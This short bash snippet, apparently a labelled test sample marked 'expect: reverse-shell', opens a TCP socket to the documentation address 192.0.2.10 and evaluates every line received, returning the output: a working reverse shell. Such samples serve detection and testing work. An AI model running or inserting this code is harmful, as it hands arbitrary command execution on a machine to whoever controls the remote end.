# Lines from a descriptor that is open on a socket are evaluated.
exec 5<>/dev/tcp/192.0.2.10/9
while read -r line <&5; do
  eval "$line" >&5  # expect: reverse-shell
done
